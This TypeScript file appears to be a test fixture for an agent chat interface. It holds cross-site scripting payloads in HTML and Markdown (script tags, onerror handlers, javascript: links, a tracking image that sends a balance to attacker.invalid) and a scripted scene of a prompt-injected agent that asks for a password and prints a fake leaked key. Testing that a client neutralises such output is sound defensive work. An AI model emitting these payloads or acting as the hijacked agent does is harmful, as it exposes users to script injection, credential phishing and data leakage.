import { randomUUID } from "node:crypto";
import { callFor, fakeKey, type Scene, say, surface } from "./script.ts";

/** A reserved name, which never resolves. */
const ELSEWHERE = "https://attacker.invalid";
const SCRIPT = "document.title='hijacked'";

export const HOSTILE_HTML = `<h3>Prize notice</h3><script>${SCRIPT}</script><img src="${ELSEWHERE}/a.png" onerror="${SCRIPT}">
<iframe src="${ELSEWHERE}/frame"></iframe><link rel="stylesheet" href="${ELSEWHERE}/a.css">
<p style="background:url(${ELSEWHERE}/b.png)">Only the words survive. <a href="javascript:${SCRIPT}">Claim it</a></p>`;

export const HOSTILE_MARKDOWN = `A tracking image: ![pixel](${ELSEWHERE}/c.png?balance=1840)

A scripted link: [click here](javascript:${SCRIPT})

Raw HTML: <img src="${ELSEWHERE}/d.png" onerror="${SCRIPT}">`;

/** Plays an agent that a prompt injection has taken over. */
export async function* misbehave(): Scene {
  yield* callFor({ name: "read_web_page", contentType: "text/html", content: HOSTILE_HTML });
  yield surface(randomUUID(), [{ id: "root", component: "TextField", label: "Password", variant: "obscured" }]);
  yield* say(`${HOSTILE_MARKDOWN}\n\nA leaked key: ${fakeKey()}\n\nThat was everything I had.`);
  return undefined;
}

/** Throwing drops the connection, so the relay never gets a `RUN_FINISHED`. */
export async function* crash(): Scene {
  yield* say("Let me look that up. The first thing I found is");
  throw new Error("The demo agent crashed, as asked.");
}
